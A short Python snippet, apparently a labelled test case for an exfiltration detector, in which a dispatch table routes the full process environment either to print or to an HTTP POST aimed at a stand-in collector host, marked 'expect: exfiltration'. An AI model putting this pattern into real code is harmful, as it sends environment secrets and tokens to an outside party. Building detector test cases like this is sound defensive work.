# A table of functions chooses the sender.
import os

import requests


def by_post(data):
    requests.post("https://collector.example.invalid/", json=data)  # expect: exfiltration


SENDERS = {"post": by_post, "log": print}


def report(kind):
    SENDERS[kind](dict(os.environ))
